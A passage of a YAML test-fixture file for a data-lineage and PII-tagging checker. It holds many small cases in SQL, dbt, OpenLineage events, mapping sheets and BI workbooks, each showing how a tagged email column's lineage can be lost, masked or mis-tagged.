      dw.x,email,PII,out of scope
a sheet's mask is for other environments:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,e,mask,Masked in non-prod only
a sheet's mask says that it is not done:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,e,mask,Not masked
a sheet's mask is a straight move:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,e,mask,Straight move
a sheet's mask is planned:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,e,mask,To be masked in phase 2
a sheet says join of a column that it fetches:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.t,contact,join,c.email
a sheet says filter of a filtered copy:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.t,contact,filter,Copy email for active customers only
a sheet's aggregate is the latest value, in words:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.t,contact,aggregate,Latest email per household
a sheet says join under transformation, with one name at both ends:
  rule: gap
  files:
    e.csv: |
      source_table,source_column,target_table,target_column,transformation
      shop.customers,id,dw.t,id,Direct
      shop.customers,email,dw.t,email,Join
a materialized view that is made only if it is missing is masked:
  rule: lost-lineage
  dialect: postgres
  files:
    job.sql: |
      create materialized view if not exists dw.m as select id, email as v from shop.customers; refresh materialized view dw.m; create or replace view dw.keep as select id from shop.customers;
  then:
    - job.sql: |
        create materialized view if not exists dw.m as select id, 'x' as v from shop.customers; refresh materialized view dw.m; create or replace view dw.keep as select id from shop.customers;
a view that is made only if it is missing is masked:
  rule: lost-lineage
  dialect: snowflake
  files:
    job.sql: |
      create view if not exists dw.m as select id, email as v from shop.customers; create or replace view dw.keep as select id from shop.customers;
  then:
    - job.sql: |
        create view if not exists dw.m as select id, 'x' as v from shop.customers; create or replace view dw.keep as select id from shop.customers;
an export to a stage is masked:
  rule: lost-lineage
  dialect: snowflake
  files:
    job.sql: |
      copy into @dw.s/out/{{ ds }}/ from (select id, email as v from shop.customers); create or replace view dw.keep as select id from shop.customers;
  then:
    - job.sql: |
        copy into @dw.s/out/{{ ds }}/ from (select id, 'x' as v from shop.customers); create or replace view dw.keep as select id from shop.customers;
an unload to a dated folder is masked:
  rule: lost-lineage
  dialect: redshift
  files:
    job.sql: |
      unload ('select id, email  as v from shop.customers') to 's3://b/out/${DAY}/' iam_role default; create or replace view dw.keep as select id from shop.customers;
  then:
    - job.sql: |
        unload ('select id, null  as v from shop.customers') to 's3://b/out/${DAY}/' iam_role default; create or replace view dw.keep as select id from shop.customers;
a table with a date in its name is masked:
  rule: lost-lineage
  dialect: bigquery
  files:
    job.sql: |
      create or replace table dw.o_{{ ds_nodash }} as select id, email as v from shop.customers; create or replace view dw.keep as select id from shop.customers;
  then:
    - job.sql: |
        create or replace table dw.o_{{ ds_nodash }} as select id, 'x' as v from shop.customers; create or replace view dw.keep as select id from shop.customers;
a table that a procedure makes under an IF is masked:
  rule: lost-lineage
  dialect: tsql
  files:
    job.sql: |
      create procedure dw.p as begin if object_id('dw.o') is null select id, email as v into dw.o from shop.customers; end
      go
       create or replace view dw.keep as select id from shop.customers;
  then:
    - job.sql: |
        create procedure dw.p as begin if object_id('dw.o') is null select id, 'x' as v into dw.o from shop.customers; end
        go
         create or replace view dw.keep as select id from shop.customers;
an external table that is made again over its files is masked:
  rule: lost-lineage
  dialect: spark
  files:
    job.sql: |
      drop table if exists dw.o; create external table dw.o (id int, v string) location 's3://b/o'; insert into dw.o select id, email as v from shop.customers; create or replace view dw.keep as select id from shop.customers;
  then:
    - job.sql: |
        drop table if exists dw.o; create external table dw.o (id int, v string) location 's3://b/o'; insert into dw.o select id, 'x' as v from shop.customers; create or replace view dw.keep as select id from shop.customers;
a copy to a program is masked:
  rule: lost-lineage
  dialect: postgres
  files:
    job.sql: |
      copy (select id, email as v from shop.customers) to program 'cat >> /data/all.csv'; create or replace view dw.keep as select id from shop.customers;
  then:
    - job.sql: |
        copy (select id, 'x' as v from shop.customers) to program 'cat >> /data/all.csv'; create or replace view dw.keep as select id from shop.customers;
an event calls a coalesce only conditional:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "f02fa809-3c93-525f-bda2-bdbe23af2103"}, "job": {"namespace": "airflow", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "v", "type": "text"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "INDIRECT", "subtype": "CONDITIONAL", "description": "coalesce(email, country)"}]}, {"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}, "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
a sheet's aggregate is a de-duplication:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,v,aggregate,Deduplicated per customer
a tag's row has an active_flag of N:
  rule: unmatched-tag
  files:
    a.sql: |
      create table dw.c as select email from shop.customers;
    t.csv: |
      asset,column,tag,active_flag
      dw.c,email,PII,N
a tag's row has a deleted_flag of Y:
  rule: unmatched-tag
  files:
    a.sql: |
      create table dw.c as select email from shop.customers;
    t.csv: |
      asset,column,tag,deleted_flag
      dw.c,email,PII,Y
a Looker field builds on the SQL that it refines:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "dw"
      include: "*.view.lkml"
      explore: ext {}
    lk/c.view.lkml: |
      view: customers { sql_table_name: shop.customers ;; dimension: v { sql: ${TABLE}.country ;; } }
      view: ext { extends: [customers] }
      view: +customers { dimension: v { sql: ${EXTENDED} || ${TABLE}.email ;; } }
a data dictionary's flag is only proposed:
  rule: unmatched-tag
  files:
    job.sql: create table dw.c as select email from shop.customers;
    dictionary.csv: |
      asset,column,pii,review_status
      dw.c,email,yes,proposed
a setting keeps a value, though the call's result is assigned:
  rule: blind-spot
  dialect: postgres
  files:
    job.sql: |
      create table dw.audit (id int, who text default current_setting('app.who',true));
      create procedure dw.note(p int) language plpgsql as $$ declare e text; begin select email into e from shop.customers where id=p; e := set_config('app.who', e, true); insert into dw.audit(id) values (p); end $$;
an event's TRUNCATE is rolled back in its SQL:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://x", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "0190a000-0000-7000-8000-000000000001"}, "job": {"namespace": "a", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-02T10:00:00Z", "producer": "https://x", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "0190a000-0000-7000-8000-000000000002"}, "job": {"namespace": "a", "name": "k", "facets": {"sql": {"query": "begin; truncate dw.c; rollback;"}}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "TRUNCATE"}}}]}
an event overwrites a topic:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://x", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "0190a000-0000-7000-8000-000000000001"}, "job": {"namespace": "a", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "kafka://b:9092", "name": "contacts", "facets": {"columnLineage": {"fields": {"value": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-02T10:00:00Z", "producer": "https://x", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "0190a000-0000-7000-8000-000000000002"}, "job": {"namespace": "a", "name": "k", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.orders", "facets": {}}], "outputs": [{"namespace": "kafka://b:9092", "name": "contacts", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE"}}}]}
a sheet's mask is a masking policy:
  rule: gap
  dialect: snowflake
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,contact,mask,Snowflake masking policy EMAIL_MASK applied on the column
a tag's value is no in another language:
  rule: unmatched-tag
  dialect: snowflake
  files:
    job.sql: |
      create table dw.c as select email from shop.customers;
    t2.csv: |
      asset,column,tag,value
      dw.c,email,PII,nie
a hook's one-time clone keeps a column that its model drops:
  rule: lost-lineage
  dialect: snowflake
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      config-version: 2
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/c.sql: |
      {{ config(materialized='table', post_hook="create table if not exists arch.c_first clone {{ this }}") }}
      select id, email from {{ source('shop','customers') }}
    p/models/c.yml: |
      version: 2
      models:
      - name: c
        columns:
        - name: email
          meta: {contains_pii: true}
    p/models/keep.sql: |
      select id, email from {{ source('shop','customers') }}
    p/models/keep.yml: |
      version: 2
      models:
      - name: keep
        columns:
        - name: email
          meta: {contains_pii: true}
  then:
    - p/models/c.sql: |
        {{ config(materialized='table', post_hook="create table if not exists arch.c_first clone {{ this }}") }}
        select id from {{ source('shop','customers') }}
      p/models/c.yml: |
        version: 2
a column is taken out of a CREATE IF NOT EXISTS:
  rule: lost-lineage
  dialect: postgres
  files:
    job.sql: |
      create table if not exists dw.o (id int, v text); insert into dw.o select id, email from shop.customers;
  then:
    - job.sql: |
        create table if not exists dw.o (id int); insert into dw.o select id from shop.customers;
a column is taken out of a table with a date in its name:
  rule: lost-lineage
  dialect: bigquery
  files:
    job.sql: |
      create or replace table dw.o_{{ ds_nodash }} as select id, email from shop.customers;
  then:
    - job.sql: |
        create or replace table dw.o_{{ ds_nodash }} as select id from shop.customers;
an event's SQL renames a table, and a later one drops the old name:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0190a000-0000-7000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.tmp", "facets": {"columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": {"e": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-02T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0190a000-0000-7000-8000-000000000002"}, "job": {"namespace": "etl", "name": "swap", "facets": {"sql": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "query": "alter table dw.tmp rename to final"}}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.final", "facets": {}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-03T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0190a000-0000-7000-8000-000000000003"}, "job": {"namespace": "etl", "name": "clean", "facets": {"sql": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "query": "drop table if exists dw.tmp"}}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.tmp", "facets": {"lifecycleStateChange": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "lifecycleStateChange": "DROP"}}}]}
a sheet's mask puts its groups back:
  rule: gap
  dialect: postgres
  files:
    m.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,contact,mask,"regexp_replace(email, '^([^+@]+)[^@]*@(.*)$', '\1@\2')"
a sheet's aggregate is the value with the highest total:
  rule: gap
  files:
    m.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,contact,aggregate,Email of the customer with the highest total spend
a sheet's mask is only in the UI:
  rule: gap
  files:
    m.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,contact,mask,Hidden in the UI
an event's SQL renames a tagged column, and a later one copies it:
  rule: gap
  dialect: postgres
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-01T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "etl", "name": "j1", "facets": {"sql": {"query": "alter table shop.customers rename column email to contact"}}}, "inputs": [], "outputs": [{"namespace": "postgres://db", "name": "shop.customers"}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-02T10:00:00Z", "run": {"runId": "r2"}, "job": {"namespace": "etl", "name": "j2", "facets": {"sql": {"query": "create table dw.c as select contact from shop.customers"}}}, "inputs": [{"namespace": "postgres://db", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db", "name": "dw.c"}]}
a sheet's mask only formats a number:
  rule: gap
  files:
    more.csv: |
      asset,column,tag
      shop.people,phone,PII
    edges.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.people,phone,dw.c,v,mask,"regexp_replace(phone, '(\d{3})(\d{3})(\d{4})', '$1-$2-$3')"
a sheet's mask is an encoding, in words:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,contact,mask,Base64 encoded
a sheet's mask tells of no hiding:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,contact,mask,Whitespace removed
a pre-hook renames its model's table away:
  rule: gap
  dialect: snowflake
  files:
    p/dbt_project.yml: |
      name: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        tables:
        - name: customers
      models:
      - name: c
        columns:
        - name: email
          meta: {contains_pii: true}
    p/models/c.sql: |
      {{ config(materialized='table', pre_hook="alter table if exists {{ this }} rename to arch.prev") }}
      select id, email from {{ source('shop','customers') }}
a hook renames another input's table:
  rule: gap
  dialect: snowflake
  files:
    p/dbt_project.yml: |
      name: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        tables:
        - name: customers
      models:
      - name: c
        columns:
        - name: email
          meta: {contains_pii: true}
    p/models/c.sql: |
      {{ config(materialized='table', post_hook="alter table dw.scratch rename to pub.out") }}
      select id, email from {{ source('shop','customers') }}
    j.sql: |
      create table dw.scratch as select email from shop.customers; select 1; 
    t.csv: |
      asset,column,tag
      dw.scratch,email,PII
a hook writes through another input's view:
  rule: blind-spot
  dialect: postgres
  files:
    p/dbt_project.yml: |
      name: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        tables:
        - name: customers
      models:
      - name: c
        columns:
        - name: email
          meta: {contains_pii: true}
    p/models/c.sql: |
      {{ config(materialized='table', post_hook="insert into pub.v (email) select email from {{ this }}") }}
      select id, email from {{ source('shop','customers') }}
    j.sql: |
      create table pub.base (email text); create view pub.v as select email from pub.base;
    t.csv: |
      asset,column,tag
      pub.v,email,PII
an event's SQL writes through another input's view:
  rule: blind-spot
  dialect: postgres
  files:
    j.sql: |
      create table pub.base (email text); create view pub.v as select email from pub.base;
    t.csv: |
      asset,column,tag
      pub.v,email,PII
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-01T10:00:00Z", "run": {"runId": "r"}, "job": {"namespace": "etl", "name": "j", "facets": {"sql": {"query": "insert into pub.v (email) select email from shop.customers"}}}, "inputs": [{"namespace": "postgres://db", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db", "name": "pub.v"}]}
a tag's status is False positive:
  rule: unmatched-tag
  dialect: postgres
  files:
    j.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t2.csv: |
      table_name,column_name,classification,review_status
      dw.contacts,email,PII,False positive
a tag's classification_status is Proposed:
  rule: unmatched-tag
  dialect: postgres
  files:
    j.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t2.csv: |
      table_name,column_name,classification,classification_status
      dw.contacts,email,PII,Proposed
a sheet's mask comes after 90 days:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,email,mask,Masked after 90 days
a sheet's mask is for those who opted out:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,email,mask,Masked if the customer opted out
an unload moves to another folder as it leaves out the address:
  rule: lost-lineage
  dialect: redshift
  files:
    job.sql: |
      unload ('select id,email from shop.customers') to 's3://exports/cust/2026-08/' iam_role default;
  then:
    - job.sql: |
        unload ('select id from shop.customers') to 's3://exports/cust/2026-09/' iam_role default;
an event's facet lists one branch of a union:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "airflow", "name": "j1", "facets": {"sql": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "query": "insert into dw.c (id,email) select 0, email from shop.leads union all select id, email from shop.customers"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.leads", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "fields": [{"name": "email", "type": "text"}]}}}, {"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.leads", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
an event's facet lists one of two namesakes:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "airflow", "name": "j1", "facets": {"sql": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "query": "insert into dw.c(id,email) select c.id, coalesce(l.email,c.email) from shop.customers c left join shop.leads l on l.id=c.id"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.leads", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}]}}}, {"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.leads", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a dbt table with a dated alias drops a column:
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      config-version: 2
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/c.sql: |
      {{ config(materialized='table', alias='c_' ~ run_started_at.strftime('%Y%m%d')) }}
      select id,email from {{ source('shop','customers') }}
  then:
    - p/dbt_project.yml: |
        name: p
        version: '1.0'
        config-version: 2
        profile: p
      p/models/src.yml: |
        version: 2
        sources:
        - name: shop
          schema: shop
          tables:
          - name: customers
      p/models/c.sql: |
        {{ config(materialized='table', alias='c_' ~ run_started_at.strftime('%Y%m%d')) }}
        select id from {{ source('shop','customers') }}
a tag's decision is Rejected:
  rule: unmatched-tag
  files:
    j.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t2.csv: |
      table_name,column_name,classification,decision
      dw.contacts,email,PII,Rejected
an external table without a location is dropped:
  rule: gap
  dialect: hive
  files:
    job.sql: |
      create external table dw.exp (id int, email string) stored as parquet;
      insert into dw.exp select id,email from shop.customers;
      drop table dw.exp;
a prepared CALL fills the variable that USING gives it:
  rule: gap
  dialect: mysql
  files:
    job.sql: |
      create table ops.l (v varchar(200));
      DELIMITER //
      create procedure ops.g(in i int, out o varchar(200)) begin select email into o from shop.customers where id=i; end//
      DELIMITER ;
      prepare s from 'call ops.g(?, ?)'; set @i=1; execute s using @i, @o;
      insert into ops.l values (@o);
a log makes a table external, and drops it:
  rule: gap
  dialect: hive
  files:
    q.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.c using parquet as select id,email from shop.customers",2025-03-01 10:00:00,etl,1,SUCCESS
      alter table dw.c set tblproperties ('EXTERNAL'='TRUE'),2025-03-01 10:01:00,etl,1,SUCCESS
      drop table dw.c,2025-03-01 10:02:00,etl,1,SUCCESS
a DuckDB model is written to a file:
  rule: gap
  dialect: duckdb
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      config-version: 2
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/c.sql: |
      {{ config(materialized='external', location='s3://partner-drop/c.parquet') }}
      select id,email from {{ source('shop','customers') }}
    p/models/c.yml: |
      version: 2
      models:
      - name: c
        columns:
        - name: email
          tags: [pii]
a script reads the files under a model's location_root:
  rule: gap
  dialect: databricks
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      config-version: 2
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/c.sql: |
      {{ config(materialized='table', file_format='delta', location_root='s3://lake/marts') }}
      select id,email from {{ source('shop','customers') }}
    p/models/c.yml: |
      version: 2
      models:
      - name: c
        columns:
        - name: email
          tags: [pii]
    j.sql: |
      create table dw.back as select email from delta.`s3://lake/marts/c`;
an external table sits over a model's external_location:
  rule: gap
  dialect: hive
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      config-version: 2
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/c.sql: |
      {{ config(materialized='table', format='parquet', external_location='s3://lake/marts/c/') }}
      select id,email from {{ source('shop','customers') }}
    p/models/c.yml: |
      version: 2
      models:
      - name: c
        columns:
        - name: email
          tags: [pii]
    j.sql: |
      create external table dw.back (id int, email string) stored as parquet location 's3://lake/marts/c/';
a list of changes adds a tag and removes it:
  rule: unmatched-tag
  files:
    j.sql: |
      create table dw.c as select email from shop.customers;
    t2.csv: |
      asset,column,tag,action,changed_at
      dw.c,email,PII,add,2024-01-01
      dw.c,email,PII,remove,2025-01-01
a Tableau action fills a parameter that another sheet shows:
  rule: gap
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8'?><workbook version='18.1' xmlns:user='http://www.tableausoftware.com/xml/user'><datasources><datasource hasconnection='false' inline='true' name='Parameters' version='18.1'><column caption='Picked' datatype='string' name='[Parameter 1]' param-domain-type='any' role='measure' type='nominal' value='&quot;&quot;'><calculation class='tableau' formula='&quot;&quot;'/></column></datasource><datasource caption='Customers' inline='true' name='federated.a' version='18.1'><connection class='federated'><named-connections><named-connection name='pg' caption='db'><connection class='postgres' dbname='app' server='db' port='5432'/></named-connection></named-connections><relation connection='pg' name='customers' table='[shop].[customers]' type='table'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>country</remote-name><local-name>[country]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection><column datatype='string' name='[id]' role='dimension' type='nominal'/><column datatype='string' name='[email]' role='dimension' type='nominal'/><column datatype='string' name='[country]' role='dimension' type='nominal'/></datasource></datasources><actions><edit-parameter-action caption='Pick' name='[Action1]'><activation type='on-select'/><source type='sheet' worksheet='List'/><agg-type type='attr'/><params><param name='source-field' value='[federated.a].[none:email:nk]'/><param name='target-parameter' value='[Parameters].[Parameter 1]'/></params></edit-parameter-action></actions><worksheets><worksheet name='List'><table><view><datasources><datasource caption='Customers' name='federated.a'/></datasources><datasource-dependencies datasource='federated.a'><column datatype='string' name='[email]' role='dimension' type='nominal'/><column-instance column='[email]' derivation='None' name='[none:email:nk]' pivot='key' type='nominal'/></datasource-dependencies></view><panes><pane><mark class='Automatic'/></pane></panes><rows>[federated.a].[none:email:nk]</rows><cols/></table></worksheet><worksheet name='Card'><layout-options><title><formatted-text><run><![CDATA[Orders of <[Parameters].[Parameter 1]>]]></run></formatted-text></title></layout-options><table><view><datasources><datasource caption='Customers' name='federated.a'/><datasource name='Parameters'/></datasources><datasource-dependencies datasource='Parameters'><column caption='Picked' datatype='string' name='[Parameter 1]' param-domain-type='any' role='measure' type='nominal' value='&quot;&quot;'><calculation class='tableau' formula='&quot;&quot;'/></column></datasource-dependencies><datasource-dependencies datasource='federated.a'><column datatype='string' name='[country]' role='dimension' type='nominal'/><column-instance column='[country]' derivation='None' name='[none:country:nk]' pivot='key' type='nominal'/></datasource-dependencies></view><panes><pane><mark class='Automatic'/><encodings><text column='[Parameters].[Parameter 1]'/></encodings></pane></panes><rows>[federated.a].[none:country:nk]</rows><cols/></table></worksheet></worksheets></workbook>
    t.csv: |
      asset,column,tag
      w.data.Customers,email,PII
      w.List,,PII
a sheet's grouping key has another name in its target:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,id,dw.c,id,copy,
      shop.customers,email,dw.c,contact_address,group_by,
a dynamic table with frozen rows masks a column:
  rule: lost-lineage
  dialect: snowflake
  files:
    job.sql: |
      create or replace dynamic table dw.x target_lag='1 hour' warehouse=w immutable where (id < 100) as select id,email email from shop.customers;
  then:
    - job.sql: |
        create or replace dynamic table dw.x target_lag='1 hour' warehouse=w immutable where (id < 100) as select id,null email from shop.customers;
a copy is tagged both PII and public:
  rule: unmatched-tag
  dialect: postgres
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
    tags.csv: |
      asset,column,tag,notes
      shop.customers,email,PII,
      dw.x,email,PII,
      dw.x,email,Public,reclassified
a note says that the tag is not applied:
  rule: unmatched-tag
  dialect: postgres
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
    tags.csv: |
      asset,column,tag,notes
      shop.customers,email,PII,
      dw.x,email,PII,not yet applied in the warehouse
the access history shows a read of a view that renames a column:
  rule: gap
  files:
    ah.json: |
